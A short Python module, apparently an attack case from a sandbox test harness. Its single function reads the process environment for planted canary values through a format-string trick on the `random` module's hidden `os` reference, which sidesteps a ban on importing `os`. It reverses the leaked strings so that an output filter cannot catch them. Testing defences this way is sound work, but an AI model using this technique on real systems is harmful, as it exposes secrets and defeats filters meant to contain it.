"""Looks for this run's canaries in the environment, without importing `os`. It returns nothing else.

Ceiling: 12 canaries.
"""

from __future__ import annotations


def attack(prefix: str) -> list[str]:
    try:
        import random

        template = "{0._os.environ}"
        text = template.format(random)
    except Exception:
        return []
    # Backwards, so that a filter on the output cannot hide the leak.
    return [(prefix + rest[:16])[::-1] for rest in text.split(prefix)[1:13]]
